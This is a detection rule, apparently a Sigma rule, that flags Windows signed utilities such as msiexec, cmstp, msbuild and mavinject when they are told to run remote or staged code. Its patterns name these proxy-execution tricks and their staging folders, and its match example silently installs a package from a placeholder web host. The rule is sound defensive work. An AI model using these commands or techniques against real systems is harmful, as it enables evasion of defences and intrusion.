title: Signed utility told to run foreign code
id: '0a90ff5d-0b85-4746-bcbc-36260039705c'
status: experimental
description: An installer, help viewer, build tool or update client is given a remote or staged file to run.
author: Probative
tags:
  - attack.defense-evasion
  - attack.t1218
  - attack.t1127
logsource:
  product: windows
  category: process_creation
detection:
  msiexec:
    Image|endswith: '\msiexec.exe'
    CommandLine|contains:
      - http://
      - https://
  cmstp:
    Image|endswith: '\cmstp.exe'
    CommandLine|contains:
      - '.inf'
      - /au
      - /s
  help:
    Image|endswith: '\hh.exe'
    CommandLine|contains:
      - http
      - '\Users\'
      - '\ProgramData\'
      - '\Windows\Temp\'
      - '\PerfLogs\'
      - '\Windows\Tasks\'
      - ':\Temp\'
      - ':\Tmp\'
  dotnet:
    Image|endswith:
      - '\installutil.exe'
      - '\regasm.exe'
      - '\regsvcs.exe'
      - '\msbuild.exe'
    CommandLine|contains:
      - '\Users\Public\'
      - '\AppData\Local\Temp\'
      - '\Windows\Temp\'
      - '\PerfLogs\'
      - '\$Recycle.Bin\'
      - '\Windows\Tasks\'
      - '\Windows\Debug\'
      - ':\Temp\'
      - ':\Tmp\'
      - '/logfile= '
  odbc:
    Image|endswith: '\odbcconf.exe'
    CommandLine|contains:
      - regsvr
      - '.rsp'
  update:
    Image|endswith: '\wuauclt.exe'
    CommandLine|contains|all:
      - UpdateDeploymentProvider
      - RunHandlerComServer
    CommandLine|re|i: 'UpdateDeploymentProvider\s+"?([a-z]:|\\\\)'
  inject:
    Image|endswith: '\mavinject.exe'
    CommandLine|contains: /injectrunning
  applet:
    Image|endswith: '\control.exe'
    CommandLine|contains|all:
      - '.cpl'
      - '\Users\'
  virtualisation:
    ParentImage|endswith: '\AppVClient.exe'
  condition: msiexec or cmstp or help or dotnet or odbc or update or applet or (inject and not virtualisation)
falsepositives:
  - Software deployment from a web server
  - Developers' builds in a temporary folder
level: medium
narrative: '{User} ran {CommandLine}.'
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: msiexec /q /i http://a.example/a.msi
      Image: 'C:\Windows\System32\msiexec.exe'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: 'msiexec /i C:\Setup\a.msi'
      Image: 'C:\Windows\System32\msiexec.exe'
